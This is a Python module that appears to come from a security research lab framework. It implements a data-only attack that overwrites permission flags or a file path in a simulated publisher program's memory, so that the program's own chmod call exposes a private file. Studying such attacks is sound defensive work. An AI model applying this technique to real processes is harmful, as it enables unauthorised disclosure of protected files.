"""Changes only data, and lets the program make its own call in its own way.

In one case that is a variable of flags, and in the other the string behind a pointer that keeps
its value. It reads nothing from the target, and needs no address: the draft is as far from the
context in every process.
"""

from rewritelab.attacks.foothold import Foothold
from rewritelab.attacks.model import PRIVATE_FILE, Attack, AttackBroken, Attacker, Goal
from rewritelab.attacks.victims.publisher import CONTEXT, FIRST_PAGE, PRIVATE, PUBLIC, PUBLISHER

_CASES = {
    "flags": (PRIVATE.to_bytes(4, "little"), PUBLIC.to_bytes(4, "little"), "protect"),
    "path": (FIRST_PAGE + b"\0", PRIVATE_FILE.encode() + b"\0", "publish"),
}
"""What the field holds, what it shall hold, and the command that passes it to chmod."""


def _run(attacker: Attacker) -> None:
    case = attacker.case
    rightful, forged, command = _CASES[case]

    with attacker.run_copy() as channel:
        copy = Foothold.enter(channel, attacker.copy)
        context = copy.image.address("context")
        field = copy.read(context, CONTEXT.size).find(rightful)
    if field < 0:
        raise AttackBroken(f"found no {case} in the context of its own copy")
    attacker.did(f"find the {case}", f"in its own copy, at offset {field} of the context")

    target = Foothold.enter(attacker.connect(), attacker.copy)
    target.write(context + field, forged)
    attacker.did(f"change the {case}", f"one write puts {forged!r} over {rightful!r}")

    target.publisher.save()
    attacker.did("call", f"`{command}` passes the {case} to chmod, as it always does")
    target.publisher.ask(command)
    target.publisher.quit()


ATTACK = Attack(
    "syscall-argument",
    "system calls",
    "changes only data: a call's flags in one case, its path in the other",
    PUBLISHER,
    Goal.EXPOSE,
    _run,
    trials=1,
    cases=tuple(_CASES),
)
